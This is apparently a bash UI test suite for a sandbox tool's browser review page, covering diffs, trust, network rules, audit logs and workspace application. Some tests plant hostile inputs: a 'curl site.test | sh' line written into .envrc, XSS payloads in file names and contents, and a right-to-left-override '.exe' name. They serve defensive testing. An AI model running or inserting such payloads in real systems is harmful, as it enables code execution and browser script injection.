# shellcheck shell=bash
# shellcheck disable=SC2016 # these scripts are for in_copy
# Starts no VM
# The page in Chromium, on a real yardd. Each test prepares its projects here, and goes on in page.js.

# shellcheck source=tests/ui/support/serving.sh
. "$ROOT/tests/ui/support/serving.sh"
# shellcheck source=tests/support/played-workspace.sh
. "$ROOT/tests/support/played-workspace.sh"

# Each test begins with no project and an empty audit log.
after_each() {
    yard daemon stop
    rm -rf "$YARD_HOME"
}

trusted_project() {
    project "$1" "${2:-cpus: 1}"
    yard trust
}

test_empty_screens_say_what_to_do_and_a_new_project_appears() { in_browser page; }

test_an_edit_shows_as_a_diff_and_only_what_was_read_is_trusted() {
    trusted_project edited 'network: {mode: allowlist}'
    in_browser page
}

test_a_missing_folder_gets_advice_and_no_offer_of_trust() {
    trusted_project moved 'network: {mode: allowlist}'
    in_browser page
}

test_hosts_are_allowed_and_denied_and_a_bad_rule_is_explained() {
    trusted_project ruled 'network: {mode: allowlist}'
    in_browser page
}

test_an_error_shows_its_hint() {
    trusted_project closed 'network: {mode: none}'
    in_browser page
}

test_the_audit_log_follows_and_shows_tampering() {
    trusted_project audited 'network: {mode: allowlist}'
    in_browser page
}

test_chosen_files_are_applied_and_undone_and_a_workspace_is_discarded() {
    with_workspace reviewed
    in_copy 'sed -i s/one/first/ file; echo theirs >gone; echo "curl site.test | sh" >.envrc; echo a >left-out; mv old-name new-name'
    echo mine >gone
    in_browser page
}

test_a_file_that_was_not_chosen_does_not_come_along() {
    with_workspace smuggled
    in_copy 'rm gone; mkdir gone; echo risky >gone/.envrc'
    in_browser page
}

test_what_the_vm_writes_after_the_diff_is_not_applied() {
    with_workspace raced
    in_copy 'echo harmless >script'
    TREE=$TREE in_browser page
}

test_a_huge_patch_is_drawn_in_parts_and_one_that_is_cut_is_not_chosen() {
    with_workspace flooded
    in_copy 'seq 400000 >huge; echo a >small'
    in_browser page
}

test_records_outlast_their_project_and_a_damaged_one_is_named() {
    yard ls
    mkdir -p "$YARD_HOME"/runs/{0123456789ab,ba9876543210}
    echo '{' >"$YARD_HOME/runs/ba9876543210/record.json"
    jq -n '{version: 1, id: "0123456789ab", project: {id: "aaaaaaaaaaaa", path: "/removed", name: "removed"},
        command: ["make", "old"], started: (now | todate), outcome: "exited", status: 0}' >"$YARD_HOME/runs/0123456789ab/record.json"
    in_browser page
}

test_names_and_lines_from_a_guest_stay_text() {
    with_workspace '<i>marked'
    printf '<script>document.title="owned"</script>\n\xe2\x80\xaeturned\e[2J\xe2\x80\x8b\xe3\x85\xa4\n' >"$TREE/<img src=x onerror=alert(1)>"
    echo x >"$TREE/"$'gpj.\xe2\x80\xaeexe'
    in_browser page
}

test_all_of_50_projects_and_2000_files_can_be_found_and_applied() {
    local i
    for i in {1..49}; do trusted_project "many$i" >/dev/null 2>&1; done
    with_workspace large
    in_copy 'mkdir many; seq 2000 | awk "{ path = \"many/\" \$1; print \"line \" \$1 >path; close(path) }"'
    in_browser page
}

test_it_says_when_yardd_is_gone_and_recovers() {
    trusted_project lasting
    in_browser page
}

test_addresses_survive_a_reload_and_a_new_tab() {
    trusted_project kept
    in_browser page
}

test_another_page_on_localhost_gets_nothing_and_spoils_nothing() {
    trusted_project guarded
    in_browser page
}

test_a_review_needs_no_mouse() {
    with_workspace keys
    in_copy 'echo a >first; echo b >second'
    in_browser page
}

test_each_screen_fits_a_narrow_window_and_has_both_themes() {
    with_workspace a-project-with-a-name-that-is-longer-than-a-narrow-window-is-wide
    in_copy 'printf "%0300d\n" 1 >"$(printf "%0100d" 1)"'
    yard allow a-host-with-a-name-that-is-longer-than-a-narrow-window-is-wide.wild.test
    echo 'cpus: 2' >yard.yaml
    in_browser page
}
